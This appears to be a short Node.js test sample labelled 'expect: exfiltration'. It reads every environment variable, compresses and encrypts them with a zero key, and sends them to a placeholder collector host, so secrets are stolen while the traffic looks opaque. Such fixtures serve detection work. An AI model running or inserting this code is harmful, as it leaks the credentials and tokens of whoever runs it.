// The environment is compressed and encrypted before it is sent.
const crypto = require('crypto'), zlib = require('zlib');
const cipher = crypto.createCipheriv('aes-256-ctr', Buffer.alloc(32), Buffer.alloc(16));
const body = Buffer.concat([cipher.update(zlib.gzipSync(JSON.stringify(process.env))), cipher.final()]);
require('axios').create({ baseURL: 'https://collector.example.invalid' }).put('/a', body); // expect: exfiltration
